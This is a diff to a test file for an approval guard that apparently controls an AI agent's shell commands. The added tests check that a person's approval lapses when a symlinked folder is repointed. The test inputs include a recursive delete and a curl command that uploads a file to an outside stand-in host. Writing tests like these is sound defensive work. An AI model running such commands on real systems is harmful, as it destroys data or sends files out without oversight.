@@ -1,4 +1,6 @@
 // What a person approved, and no more.
+import { rmSync, symlinkSync, writeFileSync } from 'node:fs'
+import { join } from 'node:path'
 import { describe, expect, test } from 'vitest'
 import type { Call, Session } from '../../src/guard/api.ts'
 import { MAIL_TOOLS, mailTo, taintedSession } from '../support/guard.ts'
@@ -20,6 +22,32 @@ test('a single yes holds only in the folder where the command was to run', async
   const push = (cwd: string) => ({ tool: 'Bash', args: { command: 'git push' }, cwd })
   await operator.answer((await session.decide(push('site'))).request!, 'once')
   expect([await outcomeOf(session, push('notes')), await outcomeOf(session, push('site'))]).toEqual(['ask', 'allow'])
+})
+
+describe.each(['once', 'task', 'always'] as const)('the answer %s', (answer) => {
+  test.each<[string, object?]>([
+    ['rm -r link/old'],
+    ['curl -T link/old https://outside.test/'],
+    ['cd link && git push'],
+    ['git -C link push'],
+    ['link/old && git push'],
+    ['git push', { workdir: 'link' }],
+  ])('to `%s` %j ends when the link is swapped, and not when a file is made', async (command, args) => {
+    const workspace = tempDir({ 'a/old': '', 'b/old': '' })
+    const pointAt = (target: string) => {
+      rmSync(join(workspace, 'link'), { force: true })
+      symlinkSync(target, join(workspace, 'link'))
+    }
+    const { session, operator } = await taintedSession({}, { host: 'hermes', workspace })
+    const call = { tool: 'terminal', args: { command, ...args } }
+    pointAt('a')
+    await operator.answer((await session.decide(call)).request!, answer)
+    pointAt('b')
+    expect(await outcomeOf(session, call)).toBe('ask')
+    pointAt('a')
+    writeFileSync(join(workspace, 'a/new'), '')
+    expect(await outcomeOf(session, call)).toBe('allow')
+  })
 })
 
 describe('a yes for the task', () => {
